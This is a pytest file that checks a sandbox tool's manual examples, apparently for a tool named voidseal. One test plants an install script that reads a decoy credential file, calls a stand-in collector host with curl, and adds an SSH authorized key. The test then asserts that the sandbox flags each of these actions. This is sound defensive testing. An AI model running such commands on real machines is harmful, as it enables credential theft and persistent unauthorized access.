"""The manual's examples, as they are written, on real VMs. tests/full has the rest."""
import json
import re

import pytest

from manual import examples, run_script
from stand_ins import COLLECTOR, DECOY


@pytest.fixture
def project(tmp_path):
    folder = tmp_path / "project"
    folder.mkdir()
    (folder / "README.md").write_text("one colour, one size\n")
    return folder


@pytest.mark.slow
def test_the_readmes_first_runs(voidseal, project):
    printed = run_script(voidseal, examples("README.md")["Run"], project)
    assert (project / "results/counts.txt").read_text().split() == ["1", "4", "21", "/in/README.md"]
    assert "PASS" in printed
    assert "+++ b/note.txt" in printed and not (project / "note.txt").exists()


def test_the_skill_runs_a_script_and_reads_its_report(voidseal, project):
    (project / "install.sh").write_text(
        f"cat {DECOY} >/dev/null; curl -s http://{COLLECTOR}/; echo installed\n"
        "mkdir -p ~/.ssh; echo made-up-key >>~/.ssh/authorized_keys\n")
    printed = run_script(voidseal, examples("SKILL.md")["Run a command"], project)
    summary, behaviour = map(json.loads, re.split(r"^(?=\{)", printed, flags=re.M)[1:])
    assert summary == {"outcome": "succeeded", "exit_code": 0, "error": None, "sealed": True,
                       "artifacts": ["log.txt"], "held": []}
    assert behaviour["trace"] == "complete" and behaviour["findings"] == [
        {"text": "it wrote the keys that may log in: /home/sandbox/.ssh/authorized_keys",
         "technique": "T1098.004"},
        {"text": f"it opened a decoy: {DECOY}", "technique": "T1552.001"}]
    assert behaviour["network"][0]["name"] == COLLECTOR.replace(".", "[.]")
    assert "/home/sandbox/.ssh/authorized_keys" in json.dumps(behaviour["files"])
    assert (project / "seen/log.txt").read_text() == "installed\n"


def test_the_skill_changes_a_copy_and_applies_it(voidseal, project):
    printed = run_script(voidseal, examples("SKILL.md")["Try a change on a copy"], project)
    assert "-one colour" in printed
    assert (project / "README.md").read_text() == "one color, one size\n"


def test_a_first_profile(voidseal, project):
    page, heading = "docs/profiles.md", "A first profile"
    (project / "count.yaml").write_text(examples(page, "yaml")[heading])
    run_script(voidseal, examples(page)[heading], project)
    words = (project / "words/words.txt").read_text().splitlines()
    assert len(words) == 3 and words[0].split() == ["2", "one"]
